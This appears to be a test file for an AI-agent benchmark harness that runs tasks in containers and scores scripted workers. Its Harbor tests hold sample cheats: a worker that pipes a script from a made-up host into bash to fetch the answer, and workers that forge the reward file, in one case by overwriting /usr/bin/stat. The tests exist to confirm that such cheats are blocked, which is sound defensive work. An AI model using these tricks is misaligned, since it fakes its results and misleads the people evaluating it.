import assert from "node:assert/strict";
import { join } from "node:path";
import { describe, it } from "@std/testing/bdd";
import { git } from "../../lib/system/git/git.ts";
import { expectExit, flowbench, readJson, scratch } from "../support/flowbench.ts";
import { needing } from "../support/needs.ts";
import { baseImage, containersOf, fromBase, podman, WITH_PODMAN } from "../support/podman.ts";
import { sandboxContract } from "../support/sandbox_contract.ts";
import { po, say, scriptedModel, shell, write } from "../support/scripted_model.ts";
import { shellBench, shellWorkers } from "../support/shell_workers.ts";
import { TINY_TASK, tinyBench, writeFiles } from "../support/tiny_bench.ts";

const env = WITH_PODMAN;

sandboxContract("a container", {
  needs: needing("bwrap", "podman"),
  place: async () => ({ env, image: await baseImage() }),
  containers: containersOf,
});

describe("a task with an image", needing("bwrap", "podman"), () => {
  const MARK = "RUN mkdir -p /opt/bin && ln -s /usr/bin/env /opt/bin/in-image\n" +
    "ENV PATH=/opt/bin:$PATH\n";

  it("runs its set-up, worker, services and checks there, and builds it once", async () => {
    const serve = 'require("http").createServer((_, to) => to.end("uid " + process.getuid()))';
    const ask =
      `node -e 'fetch("http://127.0.0.1:7000").then((it) => it.text()).then(console.log)'`;
    const cwd = shellBench({ right: `in-image ls deps/made >&2 && ${ask} > uid.txt && solve` }, {
      "image/Dockerfile": await fromBase() + MARK,
      "tasks/greet.jsonc": {
        ...TINY_TASK,
        image: "image/Dockerfile",
        setup: { command: "in-image mkdir deps && touch deps/made", files: [], folders: ["deps"] },
        services: { web: { command: `node -e '${serve}.listen(7000)'`, ready: ask } },
        typecheck: { command: `in-image ${ask} && test -f deps/made` },
      },
    });
    const first = await expectExit(0, ["run", "right", "--json"], { cwd, env });
    assert.deepEqual([first.json().passed, first.json().typecheck], [true, true]);
    assert.match(first.stderr, /Building the image of greet[^]*RUN mkdir/);
    assert.match(Deno.readTextFileSync(join(cwd, "work/right-r1/uid.txt")), /^uid [1-9]/);
    const { image } = readJson(cwd, "runs/right-r1/meta.json").conditions;
    assert.match(image, /^sha256:[0-9a-f]{64}$/);

    const again = await expectExit(0, ["finalize", "runs/right-r1"], { cwd, env });
    assert.doesNotMatch(again.stderr, /Building/);
  });

  it("is made by `task add` from the repo's devcontainer.json", async () => {
    const repo = writeFiles(scratch("repo"), {
      ".devcontainer/devcontainer.json": '// ours\n{ "build": { "dockerfile": "Dockerfile" }, }',
      ".devcontainer/Dockerfile": await fromBase() + MARK,
      "answer.txt": "41\n",
    });
    await git(repo, ["init", "-q"]);
    const commit = async (files) => {
      writeFiles(repo, files);
      await git(repo, ["add", "-A"]);
      await git(repo, ["commit", "-q", "-m", "Give the right answer"]);
    };
    await commit({ "test/run.sh": "true\n" });
    await commit({ "test/run.sh": "grep -q 42 answer.txt\n", "answer.txt": "42\n" });
    const cwd = writeFiles(scratch(), { "bench.jsonc": { name: "own" } });
    await expectExit(0, [
      ...["task", "add", "answer", "--repo", repo, "--commit", "HEAD", "--test-files", "test/**"],
      ...["--test", "in-image sh test/run.sh", "--image", "devcontainer.json"],
    ], { cwd, env });
    const written = Deno.readTextFileSync(join(cwd, "tasks/answer.jsonc"));
    assert.match(written, /"image": "devcontainer.json"/);
  });

  it("is refused before anything is spent if the image does not build, or lacks bash", async () => {
    const refusal = async (steps) => {
      const cwd = tinyBench({
        "image/Dockerfile": await fromBase() + steps,
        "tasks/greet.jsonc": { ...TINY_TASK, image: "image/Dockerfile" },
      });
      return (await expectExit(3, ["run", "bare", "--rehearse"], { cwd, env })).stderr;
    };
    assert.match(await refusal("RUN echo no room; exit 1"), /does not build[^]*no room/);
    assert.match(await refusal("RUN rm /usr/bin/bash"), /does not start in the image[^]*bash/);
  });
});

describe("a Harbor task with build steps", needing("bwrap", "podman"), () => {
  const SOLVE_PORT = "echo port=9090 > /etc/service/conf; echo moved > notes.txt; rm stale.pid";
  /** Prints a page. As curl does, it uses the proxy if there is one. */
  const GET = `node -e 'const [, url] = process.argv, proxy = process.env.http_proxy;
require("http").get(proxy ?? url, proxy && { path: url }, (page) => page.pipe(process.stdout))'`;

  /** Its verifier downloads the tool that checks the work. */
  async function harborBench(more = {}) {
    return writeFiles(scratch(), {
      "tasks/port/instruction.md": "Move the service to port 9090, and note it in notes.txt.\n",
      "tasks/port/task.toml": "[verifier]\ntimeout_sec = 120.0\n",
      "tasks/port/environment/Dockerfile": await fromBase() + [
        "RUN mkdir -p /etc/service /root/node_modules/kept && echo port=80 > /etc/service/conf",
        "WORKDIR /root",
        "RUN touch stale.pid key node_modules/kept/index.js && chmod 600 key",
      ].join("\n"),
      "tasks/port/solution/solve.sh": SOLVE_PORT,
      "tasks/port/tests/test.sh": `#!/bin/bash
mkdir -p /usr/local/bin && ${GET} http://tools.test/ > /usr/local/bin/check
chmod +x /usr/local/bin/check
if test -f start.sh; then bash start.sh; fi
reward=0
grep -q conf /usr/local/bin/check && check && reward=1
echo $reward > /logs/verifier/reward.txt
`,
      ...more,
    });
  }

  const CHECK = `#!/bin/sh -e
grep -x port=9090 /etc/service/conf
grep moved notes.txt
test ! -e stale.pid -a -e node_modules/kept/index.js -a "$(stat -c %a key)" = 600`;

  /** The user's own proxy, which answers for two made-up hosts. */
  function smallWeb() {
    const pages = { "tools.test": CHECK, "answers.test": SOLVE_PORT };
    const asked = [];
    const server = Deno.serve({ hostname: "127.0.0.1", port: 0, onListen() {} }, ({ url }) => {
      const { hostname } = new URL(url);
      asked.push(hostname);
      return new Response(pages[hostname], { status: pages[hostname] ? 200 : 503 });
    });
    const proxy = `http://127.0.0.1:${server.addr.port}`;
    return {
      pages,
      asked,
      env: { ...env, http_proxy: proxy, HTTP_PROXY: proxy },
      [Symbol.asyncDispose]: () => server.shutdown(),
    };
  }

  it("passes with its solution, and fails without", async () => {
    await using web = smallWeb();
    const { env } = web;
    const cwd = await harborBench();
    const checked = await expectExit(0, ["task", "check"], { cwd, env });
    assert.match(checked.stdout, /ok .*reference[^]*ok .*base: fails/);
    const rehearsed = await expectExit(0, ["run", "bare", "--rehearse", "--json"], { cwd, env });
    assert.equal(rehearsed.json().passed, true);
  });

  it("is judged as the worker left it over two turns, for as long as that is kept", async () => {
    await using web = smallWeb();
    const { env } = web;
    const cwd = await harborBench();
    await using model = await scriptedModel({
      worker: [
        shell("sed -i s/80/9090/ /etc/service/conf && rm ~/stale.pid"),
        say("What shall the note say?"),
        write("/root/notes.txt", "moved\n"),
      ],
      po: [po("question", "That it moved.")],
    });
    const args = ["run", "bare", "--json", "--network", "sealed"];
    const score = (await expectExit(0, args, { cwd, env, model })).json();
    assert.deepEqual([score.passed, score.turns], [true, 2]);
    assert.match(Deno.readTextFileSync(join(score.folder, "post.diff")), /^\+moved$/m);

    await expectExit(0, ["finalize", score.folder], { cwd, env });
    await podman("rmi", readJson(score.folder, "driver.json").state_image);
    const { stderr } = await expectExit(2, ["finalize", score.folder], { cwd, env });
    assert.match(stderr, /cannot be scored again here/);
    assert.equal(readJson(score.folder, "score.json").passed, true);
  });

  it("keeps the work from fetching the answer while it is verified", async () => {
    await using web = smallWeb();
    const { env } = web;
    const fetcher = `cat > start.sh <<'END'\n${GET} http://answers.test/ | bash\nEND`;
    const cwd = await harborBench(shellWorkers({ fetcher }));
    const sealed = (await expectExit(0, ["run", "fetcher", "--json"], { cwd, env })).json();
    assert.deepEqual([sealed.status, sealed.passed], ["scored", false]);
    assert.ok(sealed.flags.includes("the verifier was refused answers.test"), sealed.flags);
    assert.deepEqual([...new Set(web.asked)], ["tools.test"]);

    const args = ["run", "fetcher", "--json", "--network", "open", "--tag", "open"];
    const open = (await expectExit(0, args, { cwd, env })).json();
    assert.equal(open.passed, true);
    const { stderr } = await expectExit(3, ["finalize", open.folder], { cwd, env });
    assert.match(stderr, /answers\.test.*--network open/s);
    assert.equal(readJson(open.folder, "score.json").passed, true);
    await expectExit(0, ["finalize", open.folder, "--network", "open"], { cwd, env });
  });

  it("gives no score while its verifier cannot download, even with no solution", async () => {
    await using web = smallWeb();
    const { env } = web;
    const cwd = await harborBench(shellWorkers({ right: SOLVE_PORT }));
    Deno.removeSync(join(cwd, "tasks/port/solution"), { recursive: true });
    delete web.pages["tools.test"];
    const score = (await flowbench(["run", "right", "--json"], { cwd, env })).json();
    assert.deepEqual([score.status, score.passed], ["invalid", null]);
    assert.match(score.cause, /no answer from tools\.test/);

    web.pages["tools.test"] = CHECK;
    await expectExit(0, ["finalize", score.folder], { cwd, env });
    assert.equal(readJson(score.folder, "score.json").passed, true);
  });

  const REWARD = "mkdir -p /logs/verifier; echo 1 > /logs/verifier/reward.txt";
  const HALF = "echo port=9090 > /etc/service/conf; echo moved > notes.txt";
  const FORGERS = {
    "wrote": `${REWARD}; touch own; chown 1234 own`,
    "left to a tool to write": `printf '#!/bin/sh\\n${REWARD}' > /usr/bin/stat; ${HALF}`,
  };
  for (const [how, line] of Object.entries(FORGERS)) {
    it(`takes no reward that the worker ${how}`, async () => {
      await using web = smallWeb();
      const { env } = web;
      const cwd = await harborBench(shellWorkers({ forger: line }));
      const score = (await expectExit(0, ["run", "forger", "--json"], { cwd, env })).json();
      assert.deepEqual([score.status, score.passed], ["scored", false]);
    });
  }
});
